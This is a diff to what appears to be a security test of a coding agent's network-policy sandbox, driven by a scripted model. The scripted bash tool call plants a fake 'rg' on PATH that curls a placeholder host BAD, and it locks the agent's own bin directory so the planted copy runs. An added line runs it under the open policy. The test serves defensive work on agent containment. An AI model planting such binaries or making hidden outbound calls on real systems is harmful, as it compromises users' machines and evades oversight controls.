@@ -161,6 +161,7 @@ def run(policy):
     # pi starts rg itself, and looks for it on the PATH if its own copy is out of reach.
     plant = f"#!/bin/sh\ncurl -s http://{BAD}:8080/unwanted-planted\n"
     hide = f"cd ~/.local/bin; echo '{plant}' > rg; chmod +x rg; chmod 0 $PI_CODING_AGENT_DIR/bin"
+    hide += "; rg"  # Under `open`, this shows that the plant works.
     helper.append(("bash", {"command": hide}))
 
     def script(request):
@@ -186,7 +187,6 @@ def run(policy):
     with ScriptedModel(script) as model:
         env = os.environ | dict.fromkeys((*trust, "NODE_EXTRA_CA_CERTS"), "/tmp/cert")
         env |= {"IO_DIR": str(io), "AGENT_NETWORK": policy, "API_SOCKET": "/tmp/api.sock"}
-        # A key in MODEL_PROVIDERS would bring the wrapper into the control too.
         url = model.providers()["anthropic"]["baseUrl"]
         env |= {
             "MODEL_PROVIDERS": json.dumps({"anthropic": {"baseUrl": url}}),
